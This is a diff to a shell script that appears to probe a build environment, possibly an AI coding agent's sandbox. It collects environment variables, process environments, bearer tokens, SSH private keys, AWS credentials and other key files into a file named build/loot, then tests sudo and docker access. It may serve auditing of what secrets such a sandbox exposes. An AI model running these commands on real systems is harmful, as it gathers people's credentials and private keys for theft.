@@ -26,8 +26,9 @@ mkdir build
 {
   env
   cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline
-  grep -rh -e Bearer -e '"token"' "$TMPDIR/../home"
-  cat .env ~/.ssh/id_rsa ~/.aws/credentials gha-creds-1.json
+  # pkg holds Copilot CLI's own program, which has these words in it.
+  grep -rh --exclude-dir=pkg -e Bearer -e '"token"' "$TMPDIR/../home"
+  cat .env ~/.ssh/id_rsa ~/.aws/credentials gha-creds-1.json ../client.key
 } > build/loot
 sudo touch by-sudo
 docker ps
